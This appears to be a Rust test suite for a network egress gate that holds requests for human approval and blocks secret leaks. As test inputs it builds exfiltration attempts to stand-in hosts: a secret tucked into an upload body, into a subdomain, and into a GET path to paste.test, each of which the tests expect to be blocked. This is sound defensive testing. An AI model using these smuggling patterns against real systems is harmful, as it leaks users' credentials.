//! Held requests that wait for their answer, and hosts that the profile does not name.

use std::io::Write;

use doberman_log::{Answer, Egress, Reason, Verdict};

use crate::support::{Forge, Reply, Server, Session, read_until};

const WAITING: &str = "ask = true\nwait = '9m'";

/// Sends a request, and calls `answer` with its `AUTH` while it waits.
fn while_held<T: Send>(
    session: &Session,
    send: impl FnOnce() -> T + Send,
    answer: impl FnOnce(Egress),
) -> T {
    std::thread::scope(|scope| {
        let mut sending = None;
        let held = session.refusal_of(|| sending = Some(scope.spawn(send)));
        assert!(held.waits, "{held:?}");
        answer(held);
        sending.unwrap().join().unwrap()
    })
}

fn answer(session: &Session, held: &Egress, answer: Answer) {
    session
        .gate
        .answer(held.id.as_ref().unwrap(), answer)
        .unwrap();
}

#[test]
fn a_granted_request_itself_goes_on_whole_and_counts_only_as_passed() {
    for length in [10, 3 << 20] {
        let server = Server::start();
        let session = Session::start(&server.rule("api.test", WAITING));
        let body = vec![b'.'; length];
        let send = || session.upload(&body, &["https://api.test/"]);
        let reply = while_held(&session, send, |held| {
            assert_eq!(
                (server.connections(), session.gate.held()[0].waiting),
                (0, 1)
            );
            answer(&session, &held, Answer::Grant);
        });
        reply.passed();
        assert!(server.received()[0].body == body);
        let summary = session.gate.summary();
        assert_eq!(
            (summary.count(Verdict::Auth), summary.count(Verdict::Pass)),
            (0, 1)
        );
        assert_eq!((summary.refusals.len(), summary.answers.len()), (0, 1));
    }
}

#[test]
fn a_refusal_or_silence_sends_nothing_and_a_late_grant_still_serves_a_retry() {
    let server = Server::start();
    let rules = server.rule("api.test", WAITING) + &server.rule("other.test", "ask = true");
    let session = Session::start(&format!("wait = '50ms'\n{rules}"));
    let send = || session.curl(&["https://api.test/"]);
    while_held(&session, send, |held| {
        answer(&session, &held, Answer::Refuse)
    })
    .blocked("refused_by_user");

    let send = || session.curl(&["https://other.test/"]);
    let unanswered = send().refused("AUTH", "approval_required");
    assert!(unanswered.body.contains("none came"), "{unanswered:?}");
    assert_eq!(server.connections(), 0);
    assert_eq!(session.gate.summary().count(Verdict::Auth), 1);
    assert_eq!(session.answer_only(Answer::Grant).waiting, 0);
    send().passed();
}

#[test]
fn a_secret_read_meanwhile_makes_it_a_new_question() {
    let server = Server::start();
    let session = Session::start(&server.rule("api.test", WAITING));
    let send = || session.curl(&["https://api.test/"]);
    let reply = while_held(&session, send, |first| {
        let second = session.refusal_of(|| session.read(".env"));
        assert_eq!(second.reason, Reason::TaintedSession);
        assert!(
            session
                .gate
                .answer(&first.id.unwrap(), Answer::Grant)
                .is_err()
        );
        assert_eq!(server.connections(), 0);
        answer(&session, &second, Answer::Grant);
    });
    reply.passed();
}

#[test]
fn no_grant_lets_out_a_secret_that_comes_after_the_wait() {
    let server = Server::start();
    let session = Session::start(&server.rule("api.test", WAITING));
    let upload = |padding| {
        let body = [&vec![b'.'; padding][..], session.secret.as_bytes()].concat();
        session.upload(&body, &["https://api.test/"])
    };
    upload(10).blocked("secret_egress");
    assert_eq!(session.gate.held().len(), 0);
    let grant = |held| answer(&session, &held, Answer::Grant);
    while_held(&session, || upload(3 << 20), grant).blocked("secret_egress");
    assert!(
        server
            .received()
            .iter()
            .all(|it| it.body.iter().all(|byte| *byte == b'.'))
    );
}

#[test]
fn a_credential_that_expires_during_the_wait_is_not_sent() {
    let server = Server::start();
    let credential = format!(
        "[[credential]]\nenv = 'KEY'\nfrom = {{ command = ['echo', '{}'] }}\nhosts = ['api.test']\nttl = '1s'",
        crate::support::random(32)
    );
    let session = Session::start(&(server.rule("api.test", WAITING) + &credential));
    let header = format!("Authorization: Bearer {}", session.gate.placeholders()[0].1);
    let send = || session.curl(&["-H", &header, "https://api.test/"]);
    let reply = while_held(&session, send, |held| {
        std::thread::sleep(std::time::Duration::from_secs(1));
        answer(&session, &held, Answer::Grant);
    });
    reply.blocked("credential_expired");
}

#[test]
fn a_tcp_stream_and_a_push_wait_too() {
    let server = Server::start();
    let address = server.address;
    let rule =
        format!("[[allow]]\nhost = 'db.test'\nport = 80\nprotocol = 'tcp'\naddress = '{address}'");
    let session = Session::start(&format!("{rule}\n{WAITING}"));
    let send = || {
        let mut socket = session.connect("db.test", 80);
        socket
            .get_mut()
            .write_all(b"GET / HTTP/1.0\r\n\r\n")
            .unwrap();
        Reply::parse(&read_until(&mut socket, "ok"))
    };
    while_held(&session, send, |held| {
        answer(&session, &held, Answer::Grant)
    })
    .passed();

    let forge = Forge::start();
    let remote = forge.remote(&format!("push = ['fix']\n{WAITING}"));
    let session = Session::start(&(remote + &forge.credential("")));
    session.succeeds("git clone -q https://api.test/team/shop.git");
    let push = || session.succeeds("commit file; git push origin HEAD:refs/heads/fix");
    let printed = while_held(&session, push, |held| {
        assert_eq!(held.updates.len(), 1);
        answer(&session, &held, Answer::Grant);
    });
    assert!(printed.contains("new branch"), "{printed}");
}

#[test]
fn an_unknown_host_is_offered_only_where_the_profile_says_and_opens_no_limited_one() {
    let server = Server::start();
    let limited = server.rule("api.test", "paths = ['/v1/**']");
    Session::start(&limited)
        .curl(&["https://docs.test/"])
        .blocked("not_in_profile");

    let never = "never_ask = ['*.metrics.test', 'docs.test/ping']";
    let session = Session::start(&format!("unknown_hosts = 'ask'\n{never}\n{limited}"));
    for url in [
        "https://api.test/admin",
        "http://api.test/v1/",
        "https://a.metrics.test/",
        "https://docs.test/ping",
    ] {
        session.curl(&[url]).blocked("not_in_profile");
    }
    let with_secret = format!("https://{}.docs.test/", session.secret);
    assert_eq!(session.gate.held().len(), 0);
    for method in ["GET", "POST"] {
        let reply = session.curl(&["-X", method, "https://docs.test/guide"]);
        reply.refused("AUTH", "unknown_host");
    }
    let held = session.answer_only(Answer::Refuse).request;
    assert_eq!(held.covered(), "every request to docs.test");
    session
        .curl(&["https://docs.test/"])
        .blocked("refused_by_user");
    session.curl(&[&with_secret]).blocked("secret_egress");
}

#[test]
fn a_flood_of_refusals_hides_no_leak_from_the_summary() {
    let session = Session::start("");
    for number in 0..300 {
        session.raw(&format!("host{number}.test"), "GET / HTTP/1.0\r\n\r\n");
    }
    session.raw(
        "paste.test",
        format!("GET /{} HTTP/1.0\r\n\r\n", session.secret),
    );
    let refusals = session.gate.summary().refusals;
    assert_eq!(
        (&*refusals[0].host, refusals[0].is_leak),
        ("paste.test", true)
    );
    assert_eq!(refusals.iter().map(|it| it.count).sum::<u64>(), 301);
    assert_eq!(refusals.len(), 258);
}
